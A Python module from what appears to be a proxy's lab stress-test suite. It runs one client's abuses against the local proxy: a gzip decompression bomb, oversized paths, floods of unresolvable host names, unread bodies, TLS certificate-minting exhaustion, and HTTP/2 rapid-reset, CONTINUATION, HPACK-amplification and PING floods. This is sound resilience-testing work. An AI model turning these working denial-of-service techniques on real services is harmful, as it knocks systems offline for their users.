"""What one client can do to a proxy. Each abuse runs until a deadline, and returns a line that says what it did. It
raises an error if it could not do what it is named for, so that no neighbour passes beside an abuse that missed."""
import collections
import contextlib
import functools
import itertools
import re
import select
import socket
import ssl
import subprocess
import time
import zlib
from collections.abc import Callable, Iterator
from concurrent.futures import ThreadPoolExecutor

import frames
from lab.wire import Wire, client_hello, request
from lab.world import in_world
from stage import Running, Stage, inspected, require

# The abuser's role is known by this address.
SOURCE = "127.0.0.2"
PLAIN, SECURE = "abuse.example:8080", "abuse.example:9443"
PATH_RULES = 1000
RULES = [
    "{host: abuse.example, ports: [8080, 9443], inspect: true, limits: {decoded_bytes: 1GB}}",
    "{host: '*.minted.example', ports: [9443], inspect: true}",
    "'*.silent.example'",
]
MANY_RULES = [f"{{host: paths.example, ports: [8080], methods: [GET], query: [q{number}], "
              f"paths: ['/v1/p{number}/*', '/**/p{number}/**/*.x{number}']}}" for number in range(PATH_RULES)]
Abuse = Callable[[Running, float], str]


def start_origin(lab: Stage) -> None:
    """The abuser has its own, so that the neighbour never waits for a busy origin."""
    compressor = zlib.compressobj(9, wbits=31)
    first, repeatable = (compressor.compress(bytes(10**7)) + compressor.flush(zlib.Z_FULL_FLUSH) for _ in range(2))
    (lab.folder / "bomb").write_bytes(first + repeatable * 110)
    with (lab.folder / "large").open("wb") as large:
        large.truncate(256 << 20)
    command = lab.nginx_command("abuse", f"""server {{ listen 8080 backlog=4096 sndbuf=64k;
        listen 9443 ssl http2 backlog=4096; {lab.nginx_tls("abuse.example", "*.minted.example")} root {lab.folder};
        large_client_header_buffers 4 64k; location = /bomb {{ add_header Content-Encoding gzip; }}
        location = /large {{ }} location / {{ return 200 "ok"; }} }}""")
    with in_world():
        subprocess.Popen(["nice", *map(str, command)])


def connect(proxy: Running, timeout: float = 60) -> socket.socket:
    return socket.create_connection(("127.0.0.1", proxy.port), timeout, (SOURCE, 0))


def until(deadline: float) -> Iterator[int]:
    return itertools.takewhile(lambda _: time.monotonic() < deadline, itertools.count())


def on_threads(count: int, work: Callable[[], int]) -> int:
    with ThreadPoolExecutor(count) as pool:
        return sum(future.result() for future in [pool.submit(work) for _ in range(count)])


def gzip_bomb(proxy: Running, deadline: float) -> str:
    received = 0
    for _ in until(deadline):
        with connect(proxy, 0.5) as client, contextlib.suppress(ConnectionResetError):
            client.sendall(request(f"http://{PLAIN}/bomb", Connection="close"))
            for _ in until(deadline):
                with contextlib.suppress(TimeoutError):
                    if not (piece := client.recv(1 << 16)):
                        break
                    received += len(piece)
    require(received > 10_000, "the bomb was not fetched")
    return f"{received / 1e6:.1f} MB of gzip, which expands a thousandfold"


def long_paths(proxy: Running, deadline: float) -> str:
    targets = ["/a" * 8000,
               "".join(f"/p{number}" for number in range(PATH_RULES)) + "/a" * 5000,
               "/v1/p1/a?" + "&".join(f"n{number}" for number in range(2800))]
    texts = [request("http://paths.example:8080" + target) for target in targets]

    def work() -> int:
        count = 0
        for count in until(deadline):
            with Wire(connect(proxy)) as wire:
                refusal = wire.send(texts[count % len(texts)]).response().refusal
            require(refusal[1] in ("path_not_allowed", "query_not_allowed"), f"a long path got {refusal}")
        return count + 1
    return f"{on_threads(4, work):,} targets of 16 KB"


def silent_names(proxy: Running, deadline: float) -> str:
    rate, start = 900, time.monotonic()
    waiting: collections.deque[socket.socket] = collections.deque()
    count = 0
    for count in until(deadline):
        time.sleep(max(0, start + count / rate - time.monotonic()))
        waiting.append(connect(proxy))
        waiting[-1].sendall(request(f"http://n{count}.silent.example/"))
        if len(waiting) > 5 * rate:
            waiting.popleft().close()
    answers = select.poll()
    for client in waiting:
        answers.register(client, select.POLLIN)
    unanswered = len(waiting) - len(answers.poll(0))
    require(count > 0.8 * rate * (deadline - start), f"only {count:,} names were asked for; is the machine busy?")
    require(unanswered > 0, "no look-up was kept waiting")
    return f"{count + 1:,} names, {unanswered:,} of them waiting at the end"


def socket_memory(proxy: Running) -> int:
    """The bytes that the kernel holds in the receive and send queues of the proxy's TCP sockets."""
    lines = subprocess.check_output(["ss", "--tcp", "--memory", "--processes", "--numeric", "--oneline"], text=True)
    queues = re.findall(rf"pid={proxy.process.pid},.*skmem:\(r(\d+),.*?,w(\d+),", lines)
    return sum(int(received) + int(unsent) for received, unsent in queues)


def unread_bodies(proxy: Running, deadline: float) -> str:
    clients = [connect(proxy) for _ in range(100)]
    for client in clients:
        client.sendall(request(f"http://{PLAIN}/large"))
    time.sleep(max(0, deadline - time.monotonic()))
    memory = socket_memory(proxy)
    served = sum(client.recv(12).endswith(b" 200") for client in clients)
    require(served and memory, "no body was left unread")
    return f"{served} unread bodies hold {memory / 1e6:.1f} MB in the proxy's sockets"


def new_inspected_names(proxy: Running, deadline: float) -> str:
    # A recorded ClientHello costs this client nothing, and the proxy a certificate and a handshake.
    hello, numbers = client_hello("n0000000.minted.example"), itertools.count()

    def work() -> int:
        count = 0
        for _ in until(deadline):
            label = f"n{next(numbers):07}"
            with Wire(connect(proxy)) as wire:
                if wire.send(request(f"{label}.minted.example:9443", "CONNECT")).head().status == 200:
                    wire.send(hello.replace(b"n0000000", label.encode()))
                    count += wire.socket.recv(1) == b"\x16"
        return count
    handshakes = on_threads(64, work)
    require(handshakes, "no certificate was made")
    return f"{handshakes:,} certificates"


def discard_input(client: ssl.SSLSocket) -> None:
    client.setblocking(False)
    with contextlib.suppress(ssl.SSLWantReadError):
        while client.recv(1 << 16):
            pass
        raise ConnectionResetError


def http2_flood(batches: Callable[[], Iterator[bytes]], proxy: Running, deadline: float) -> str:
    """Four clients send batches of frames as fast as they can, and connect again when they are thrown out."""
    connections = itertools.count()

    def work() -> int:
        sent = 0
        for _ in until(deadline):
            with inspected(connect(proxy), SECURE) as client:
                require(client.selected_alpn_protocol() == "h2", "the proxy does not offer HTTP/2")
                next(connections)
                with contextlib.suppress(OSError):
                    client.sendall(frames.PREFACE)
                    for _, batch in zip(until(deadline), batches()):
                        client.settimeout(1)
                        client.sendall(batch)
                        sent += len(batch)
                        discard_input(client)
        return sent
    sent = on_threads(4, work)
    require(sent, "no frame was sent")
    return f"{sent / 1e6:.1f} MB of frames on {next(connections):,} connections"


def per_stream(count: int, frames_of: Callable[[int], bytes]) -> Iterator[bytes]:
    streams = itertools.count(1, 2)
    while True:
        yield b"".join(frames_of(stream) for stream in itertools.islice(streams, count))


GET = frames.get(SECURE)


def streams() -> Iterator[bytes]:
    return per_stream(500, lambda stream: frames.request(stream, GET))


def resets() -> Iterator[bytes]:
    return per_stream(500, lambda stream: frames.request(stream, GET) + frames.cancel(stream))


def continuations() -> Iterator[bytes]:
    yield frames.frame(frames.HEADERS, frames.END_STREAM, 1, GET)
    yield from itertools.repeat(frames.frame(frames.CONTINUATION, 0, 1) * 5000)


def huge_headers() -> Iterator[bytes]:
    block = GET + frames.field("x-filler", "x" * 1000) * 100
    return per_stream(1, lambda stream: frames.request(stream, block))


def amplified_headers() -> Iterator[bytes]:
    """Each frame of 16 KB stands for 48 MB of fields."""
    block = GET + frames.field("x-filler", "x" * 4000, indexed=True) + frames.NEWEST_FIELD * 12_000
    return per_stream(4, lambda stream: frames.request(stream, block))


def pings() -> Iterator[bytes]:
    return itertools.repeat(frames.frame(frames.PING, 0, 0, bytes(8)) * 500)


HTTP2_FLOODS: dict[str, Abuse] = {
    "h2-" + batches.__name__.replace("_", "-"): functools.partial(http2_flood, batches)
    for batches in (streams, resets, continuations, huge_headers, amplified_headers, pings)}
